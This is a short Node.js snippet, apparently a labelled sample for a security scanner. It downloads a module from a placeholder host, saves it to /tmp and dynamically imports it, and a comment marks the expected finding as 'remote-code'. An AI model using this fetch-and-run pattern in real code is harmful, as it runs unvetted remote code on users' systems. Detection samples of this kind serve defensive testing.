// A download is saved with pipeline, and imported.
import { createWriteStream } from 'node:fs';
import { pipeline } from 'node:stream/promises';
import { Readable } from 'node:stream';
const { body } = await fetch('https://files.example.invalid/plugin.mjs');
await pipeline(Readable.fromWeb(body), createWriteStream('/tmp/plugin.mjs'));
await import('/tmp/plugin.mjs'); // expect: remote-code
